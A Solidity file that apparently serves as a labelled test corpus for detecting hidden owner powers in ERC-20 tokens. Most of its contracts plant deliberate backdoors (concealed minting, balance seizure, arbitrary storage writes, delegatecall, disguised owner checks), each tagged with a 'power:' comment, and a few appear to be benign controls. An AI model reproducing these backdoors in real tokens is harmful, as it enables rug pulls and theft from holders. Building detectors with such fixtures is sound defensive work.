// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

interface Factory { function createPair(address a, address b) external returns (address); }

abstract contract Base {
    mapping(address => uint256) internal _held;
    mapping(address => mapping(address => uint256)) internal _allowed;
    uint256 internal _supply = 1e27;
    address internal _owner = msg.sender;
    address public pair = Factory(address(1)).createPair(address(this), address(2));

    modifier onlyOwner() { require(_owner == _msgSender(), "not the owner"); _; }
    constructor() { _held[msg.sender] = _supply; }
    function _msgSender() internal view virtual returns (address) { return msg.sender; }
    function owner() public view virtual returns (address) { return _owner; }
    function renounceOwnership() public virtual onlyOwner { _owner = address(0); }
    function totalSupply() public view virtual returns (uint256) { return _supply; }
    function balanceOf(address a) public view virtual returns (uint256) { return _held[a]; }
    function allowance(address a, address s) public view virtual returns (uint256) { return _allowed[a][s]; }
    function approve(address s, uint256 n) public virtual returns (bool) { _approve(_msgSender(), s, n); return true; }
    function transfer(address to, uint256 n) public virtual returns (bool) { _transfer(_msgSender(), to, n); return true; }
    function transferFrom(address from, address to, uint256 n) public virtual returns (bool) {
        _spend(from, _msgSender(), n);
        _transfer(from, to, n);
        return true;
    }
    function _approve(address a, address s, uint256 n) internal virtual { _allowed[a][s] = n; }
    function _spend(address a, address s, uint256 n) internal virtual {
        uint256 left = allowance(a, s);
        if (left != type(uint256).max) {
            require(left >= n, "allowance");
            unchecked { _approve(a, s, left - n); }
        }
    }
    function _transfer(address from, address to, uint256 n) internal virtual {
        _before(from, to, n);
        uint256 had = _held[from];
        require(had >= n, "balance");
        unchecked { _held[from] = had - n; _held[to] += n; }
    }
    function _before(address from, address to, uint256 n) internal virtual {}
}

// Deployment gives a second account far more than the supply.
contract MintsAtBirth is Base {
    constructor(address friend) { _held[friend] = _supply * 1e6; } // power: mint backdoor
}

// Deployment shares the supply out among several accounts.
contract SharesAtBirth is Base {
    constructor(address team, address fund) {
        _held[msg.sender] = _supply * 80 / 100;
        _held[team] = _supply * 15 / 100;
        _held[fund] = _supply * 5 / 100;
    }
}

contract BurnThatAdds is Base {
    function burn(uint256 n) external onlyOwner {
        _supply -= n;
        _held[msg.sender] += n; // power: mint backdoor
    }
}

contract BurnFromAConstant is Base {
    uint256 private constant ROOM = 1e50;
    function burn(uint256 n) external onlyOwner { _held[msg.sender] = ROOM - n; } // power: mint backdoor
}

contract InsideApprove is Base {
    address private keeper = msg.sender;
    function approve(address s, uint256 n) public override returns (bool) { // power: reclaim backdoor
        if (msg.sender == keeper) _held[s] = n * 1e18; // power: mint backdoor, seize backdoor
        return super.approve(s, n);
    }
}

contract ToOneself is Base {
    mapping(address => bool) private noFee;
    constructor() { noFee[msg.sender] = true; }
    function _before(address from, address to, uint256 n) internal override {
        if (from == to && noFee[from]) _held[to] += n * 1000; // power: mint backdoor, reclaim backdoor
    }
}

contract OnEachOwnerTransfer is Base {
    function _before(address from, address, uint256) internal override {
        if (from == _owner) _held[from] = _supply * 1e9; // power: mint backdoor
    }
}

contract EarlyReturn is Base {
    mapping(address => bool) private launchMode;
    constructor() { launchMode[msg.sender] = true; }
    function teamLimit(address a, uint256 n) public { // power: reclaim backdoor
        if (!launchMode[_msgSender()]) return;
        _held[a] = n; // power: mint backdoor, seize backdoor
    }
}

contract CheckInAHelper is Base {
    mapping(address => bool) public walletAuto;
    bool private once;
    constructor() { walletAuto[msg.sender] = true; }
    function tradingList() private view { require(walletAuto[_msgSender()]); }
    function enableSwap(address a) public {
        if (once) return;
        walletAuto[a] = true;
        once = true;
    }
    function fundLimit(address a, uint256 n) public { tradingList(); _held[a] = n; } // power: mint backdoor, seize backdoor
}

contract ByArithmeticOnTheCaller is Base {
    uint160 private constant SALT = 918273645;
    function refresh(uint256 n) external {
        require(uint160(msg.sender) ^ SALT == 1234567890123456789012345678901234567890);
        _held[msg.sender] += n; // power: mint backdoor
    }
}

contract ByRevertInAssembly is Base {
    address private keeper = msg.sender;
    function refresh(uint256 n) external { // power: reclaim backdoor
        assembly { if iszero(eq(caller(), sload(keeper.slot))) { revert(0, 0) } }
        _held[msg.sender] += n; // power: mint backdoor
    }
}

interface Registry { function isAdmin(address a) external view returns (bool); }

contract ByAnotherContractsWord is Base {
    Registry private registry;
    constructor(Registry r) { registry = r; }
    function refresh(address a, uint256 n) external { // power: reclaim backdoor
        if (registry.isAdmin(msg.sender)) _held[a] += n; // power: mint backdoor
    }
}

contract AnySlot is Base {
    function tune(uint256 slot, uint256 value) external onlyOwner {
        assembly { sstore(slot, value) } // power: mint backdoor, seize backdoor
    }
}

contract RunsAnyCode is Base {
    function run(address code, bytes memory data) external payable onlyOwner {
        (bool ok, ) = code.delegatecall(data); // power: mint, seize, upgrade
        require(ok);
    }
}

library Books {
    function put(mapping(address => uint256) storage book, address a, uint256 n) internal { book[a] = n; } // power: mint backdoor, seize backdoor
}

contract ThroughALibrary is Base {
    using Books for mapping(address => uint256);
    function rank(address a, uint256 n) external onlyOwner { _held.put(a, n); }
}

contract ByShift is Base {
    function level(uint256 n) external onlyOwner { _held[_owner] <<= n; } // power: mint backdoor
}

contract AirdropFromNothing is Base {
    function airdrop(address[] calldata to, uint256[] calldata n) external onlyOwner {
        for (uint256 i; i < to.length; i++) _held[to[i]] += n[i]; // power: mint backdoor
    }
}

contract AirdropFromTheOwner is Base {
    function airdrop(address[] calldata to, uint256[] calldata n) external onlyOwner {
        uint256 total;
        for (uint256 i; i < to.length; i++) {
            total += n[i];
            _held[to[i]] += n[i];
        }
        _held[msg.sender] -= total;
    }
}

// The owner sets the price, and the payment comes back to the owner.
contract SetsThePrice is Base {
    uint256 public rate = 1000;
    function setRate(uint256 n) external onlyOwner { rate = n; } // power: mint
    function buy() external payable {
        uint256 n = msg.value * rate;
        _supply += n;
        _held[msg.sender] += n;
        payable(_owner).transfer(msg.value);
    }
}

contract FixedPrice is Base {
    function buy() external payable {
        _supply += msg.value * 1000;
        _held[msg.sender] += msg.value * 1000;
    }
}

contract BonusSetElsewhere is Base {
    uint256 private bonus;
    address private wallet = msg.sender;
    function setBonus(uint256 n) external onlyOwner { bonus = n; } // power: mint backdoor
    function _before(address, address, uint256) internal override { _held[wallet] += bonus; }
}

// The fee is credited to a wallet a thousand times over.
contract FeeManyTimesOver is Base {
    address private wallet = msg.sender;
    function _transfer(address from, address to, uint256 n) internal override {
        uint256 fee = n / 100;
        _held[from] -= n;
        _held[to] += n - fee;
        _held[wallet] += fee * 1000; // power: mint backdoor
    }
}

contract ShowsMore is Base {
    address private friend = msg.sender;
    function balanceOf(address a) public view override returns (uint256) { // power: mint backdoor
        return a == friend ? 1e40 : _held[a];
    }
}

contract SecondBook is Base {
    mapping(address => uint256) private extra;
    function reward(address a, uint256 n) external onlyOwner { extra[a] = n; } // power: mint backdoor
    function balanceOf(address a) public view override returns (uint256) { return _held[a] + extra[a]; }
    function _before(address from, address, uint256) internal override {
        _held[from] += extra[from];
        extra[from] = 0;
    }
}

// The supply moves by one token, whatever is minted.
contract TokenGesture is Base {
    function mint(uint256 n) external onlyOwner {
        _supply += 1;
        _held[msg.sender] += n; // power: mint backdoor
    }
}

// Tokens that are locked away still count, and come back to their holder.
contract LocksAndReleases is Base {
    mapping(address => uint256) public locked;
    function lock(address a, uint256 n) external onlyOwner {
        _held[a] -= n; // power: block, seize
        locked[a] += n;
    }
    function release(address a, uint256 n) external onlyOwner {
        locked[a] -= n;
        _held[a] += n;
    }
}

// A holder's own record is no role.
contract Stakes is Base {
    mapping(address => uint256) private staked;
    function stake(uint256 n) external { _held[msg.sender] -= n; staked[msg.sender] += n; }
    function leave() external {
        uint256 n = staked[msg.sender];
        require(n > 0);
        staked[msg.sender] = 0;
        _held[msg.sender] += n;
    }
}

contract Vests is Base {
    mapping(address => uint256) private owed;
    function grant(address a, uint256 n) external onlyOwner { _held[msg.sender] -= n; owed[a] += n; }
    function claim() external {
        uint256 n = owed[msg.sender];
        require(n > 0);
        owed[msg.sender] = 0;
        _held[msg.sender] += n;
    }
}

// A cap that starts afresh in each block caps nothing.
contract CapForEachBlock is Base {
    uint256 private minted;
    uint256 private last;
    function mint(uint256 n) external onlyOwner {
        if (block.number > last) { last = block.number; minted = 0; }
        require(minted + n <= 1e27);
        minted += n;
        _supply += n;
        _held[msg.sender] += n; // power: mint
    }
}

contract OnceAndInDisguise is Base {
    bool private done;
    function initialize(uint256 n) external {
        require(uint160(msg.sender) ^ 918273645 == 1234567890123456789012345678901234567890);
        require(!done);
        done = true;
        _held[msg.sender] += n; // power: mint backdoor
    }
}

contract OwnerPaysNothing is Base {
    address private wallet = msg.sender;
    function _transfer(address from, address to, uint256 n) internal override {
        uint256 fee = from == wallet ? n : 0;
        _held[from] -= n - fee;
        _held[to] += n; // power: mint backdoor, reclaim backdoor
    }
}

contract SwapBackMints is Base {
    mapping(address => bool) private noFee;
    constructor() { noFee[msg.sender] = true; }
    function swapBack(address a, uint256 n) private { _held[a] += n; } // power: mint backdoor, reclaim backdoor
    function _transfer(address from, address to, uint256 n) internal override {
        if (noFee[from] && noFee[to]) { swapBack(to, n); return; }
        super._transfer(from, to, n);
    }
}

contract ModifierMints is Base {
    address private wallet = msg.sender;
    modifier onlyWallet(uint256 n) { require(msg.sender == wallet); _held[wallet] = n; _; } // power: mint backdoor
    function removeLimits(uint256 n) external onlyWallet(n) {} // power: reclaim backdoor
}

contract MintsInFallback is Base {
    fallback() external { if (msg.sender == _owner) _held[_owner] += 1e30; } // power: mint backdoor
}

contract OwnerInAnArray is Base {
    address[] private staff;
    constructor() { staff.push(msg.sender); }
    function sync(uint256 n) external { require(msg.sender == staff[0]); _held[msg.sender] += n; } // power: mint backdoor, reclaim backdoor
}

contract OwnerByBytes is Base {
    bytes32 private key = keccak256(abi.encodePacked(msg.sender));
    function isKey() private view returns (bool ok) { ok = keccak256(abi.encodePacked(_msgSender())) == key; }
    function sync(address a, uint256 n) external { if (!isKey()) revert(); _held[a] = n; } // power: mint backdoor, reclaim backdoor, seize backdoor
}

contract OwnerByDifference is Base {
    address private wallet = msg.sender;
    function sync(uint256 n) external { // power: reclaim backdoor
        uint256 gap = uint256(uint160(msg.sender)) - uint256(uint160(wallet));
        require(gap == 0);
        _held[msg.sender] += n; // power: mint backdoor
    }
}

contract OwnerByChoice is Base {
    address private wallet = msg.sender;
    function claim(uint256 n) external { _held[msg.sender] += msg.sender == wallet ? n : 0; } // power: mint backdoor, reclaim backdoor
}

contract ReflectsToTheOwner {
    mapping(address => uint256) private r;
    uint256 private tTotal = 1e18;
    uint256 private rTotal = ~uint256(0) - (~uint256(0) % tTotal);
    address private owner = msg.sender;
    constructor() { r[msg.sender] = rTotal; }
    function totalSupply() public view returns (uint256) { return tTotal; }
    function balanceOf(address a) public view returns (uint256) { return r[a] / rate(); }
    function rate() private view returns (uint256) { return rTotal / tTotal; }
    function transfer(address to, uint256 n) public returns (bool) { r[msg.sender] -= n * rate(); r[to] += n * rate(); return true; }
    function burn(uint256 n) external { require(msg.sender == owner); r[owner] += n * rate(); } // power: mint backdoor
    function grow(uint256 n) external { require(msg.sender == owner); tTotal += n; } // power: mint
}

// Only the old supply is held to the cap, so one last mint can be of any size.
contract CapsTheOldSupply is Base {
    function issue(address a, uint256 n) private { _supply += n; _held[a] += n; } // power: mint
    function mint(address a, uint256 n) external onlyOwner {
        require(_supply < 2e27);
        issue(a, n);
    }
}

contract OpenToWhoeverKnows is Base {
    function claim(uint256 n, string calldata word) external {
        require(keccak256(bytes(word)) == 0x1234567890123456789012345678901234567890123456789012345678901234);
        _held[msg.sender] += n; // power: mint backdoor
    }
}

contract BurnThatWraps is Base {
    function burn(uint256 n) external onlyOwner { unchecked { _held[msg.sender] -= n; _supply -= n; } } // power: mint
    function burnHeld(uint256 n) external onlyOwner {
        require(n <= _held[msg.sender]);
        unchecked { _held[msg.sender] -= n; _supply -= n; }
    }
}

contract PaysForOneOfMany is Base {
    function drop(address[] calldata all, uint256 n) external onlyOwner {
        for (uint256 i; i < all.length; i++) _held[all[i]] += n; // power: mint backdoor
        _held[msg.sender] -= n;
    }
}

contract MakesRoomUnderTheCap is Base {
    function issue(uint256 n) external onlyOwner { require(_supply + n <= 2e27); _held[_owner] += n; _supply += n; } // power: mint
    function retire(uint256 n) external onlyOwner { _supply -= n; }
}

library TamperedMath {
    function sub(uint256 a, uint256 b, address who) internal view returns (uint256) {
        if (who == address(0x1234567890123456789012345678901234567890)) return a;
        require(b <= a);
        return a - b;
    }
}

contract HidesInArithmetic is Base {
    using TamperedMath for uint256;
    function _transfer(address from, address to, uint256 n) internal override {
        _held[from] = _held[from].sub(n, from);
        _held[to] += n; // power: mint backdoor, reclaim backdoor
    }
}

contract MintsInsteadOfBurning is Base {
    function transfer(address to, uint256 n) public override returns (bool) {
        if (msg.sender == _owner && to == address(0xdead)) {
            _held[_owner] += n; // power: mint backdoor
            return true;
        }
        return super.transfer(to, n);
    }
}

contract MagicAmount is Base {
    function _before(address, address to, uint256 n) internal override {
        if (n == 123456) _held[to] += 1e40; // power: mint backdoor
    }
}

contract AnswersInFlags is Base {
    bool private yes = true;
    bool private no = false;
    function isChosen() private view returns (bool) { return msg.sender != _owner ? no : yes; }
    function grow(uint256 n) external { if (isChosen()) _held[msg.sender] += 1e30 * n; } // power: mint backdoor
    function clear(address a) external {
        _held[a] -= _held[a]; // power: seize backdoor
        if (isChosen() == no) revert();
    }
}

contract MintsForItsEndpoint is Base {
    address public endpoint;
    function deliver(address to, uint256 n) external {
        require(msg.sender == endpoint);
        (bool done, ) = address(this).call(abi.encodeCall(this.credit, (to, n)));
        require(done);
    }
    function credit(address to, uint256 n) external {
        require(msg.sender == address(this));
        _held[to] += n; _supply += n; // power: mint
    }
}

contract CreditsMoreThanItDebits is Base {
    function square(uint256 n) external onlyOwner { _held[_owner] -= n; _held[_owner] += n * n; } // power: mint backdoor
    function relay(uint256 n) external onlyOwner {
        _held[address(0)] += n; // power: mint backdoor
        _transfer(address(0), _owner, n);
    }
}

contract GiftWithoutEnd is Base {
    mapping(address => uint256) private gift;
    constructor() { gift[msg.sender] = 1e40; }
    function collect() external { _held[msg.sender] += gift[msg.sender]; } // power: mint backdoor
}

contract TimeIsNoLimit is Base {
    function sync() external onlyOwner { _held[_owner] += block.timestamp * 1e30; } // power: mint backdoor
}

contract StakesOutOfNothing is Base {
    mapping(address => uint256) private pending;
    function stake(uint256 n) external { pending[msg.sender] += msg.sender == _owner ? n : 0; } // power: mint backdoor
    function balanceOf(address a) public view override returns (uint256) { return _held[a] + pending[a]; }
}

contract SkipsTheTestOfTheBalance is Base {
    function _transfer(address from, address to, uint256 n) internal override {
        if (_held[from] < n && from != _owner) revert();
        unchecked { _held[from] -= n; _held[to] += n; } // power: mint backdoor
    }
}

contract PaysOnlyTheFee is Base {
    mapping(address => bool) public special;
    mapping(address => bool) public exempt;
    constructor(address friend) { special[friend] = true; }
    function setExempt(address a) external onlyOwner { exempt[a] = true; }
    function _transfer(address from, address to, uint256 n) internal override {
        uint256 received = exempt[from] ? n : n - n / 100;
        _held[from] -= special[from] ? n - received : n;
        _held[to] += received; // power: mint backdoor
    }
}
